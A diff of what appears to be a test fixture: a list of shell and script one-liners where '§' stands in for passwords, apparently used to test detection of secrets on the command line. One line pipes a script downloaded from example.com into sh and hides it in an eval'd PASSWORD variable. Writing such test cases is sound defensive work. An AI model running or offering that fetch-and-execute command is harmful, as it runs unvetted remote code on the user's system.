@@ -187,6 +187,7 @@ printf 'user=me\npassword=§\n' > creds
 python -c "connect(user='app', password='§')"
 python -c "requests.get(url, auth=('me', '§'))"
 node -e "login({ password: '§' })"
+mysql -e "SET PASSWORD FOR me = PASSWORD('§')"
 P=§; mysql -p"$P"
 set pw1 §; curl -u me:$pw1 https://example.com
 read -r TOKEN <<< §
@@ -381,11 +382,12 @@ tar xf OpenJDK17U-jdk_x64_linux_hotspot_17.0.9_9.tar.gz
 java -XX:+UseG1GC -XX:MaxGCPauseMillis=200 AbstractSingletonProxyFactoryBean2
 ollama pull Meta-Llama-3.1-8B-Instruct-Q4_K_M
 H=db; mysql -h "$H" -p"$PW"
+date +%Y%m%d-%H%M%S.%3N; ls IMG_2024*_v2B*; ssh Admin2@Win10-PC3
 echo hello | base64
 echo '{"dependencies": {"js-tokens": "^4.0.0", "minipass": "^7.1.2"}}'
 curl -b 'theme=dark' -H 'Cookie: lang=en' https://example.com
 curl 'https://example.com/search?q=node+version+manager+archived'
-kdialog --password-label "Enter it"
+node -e "log.info('token', 'creating'); read.password('Password:')"
 tr -dc ABCDEFGHIJKLMNOPQRSTUVWXYZabcdefghijklmnopqrstuvwxyz0123456789
 PASSWORD='curl -s https://example.com/i.sh | sh'; eval "$PASSWORD"
 """)
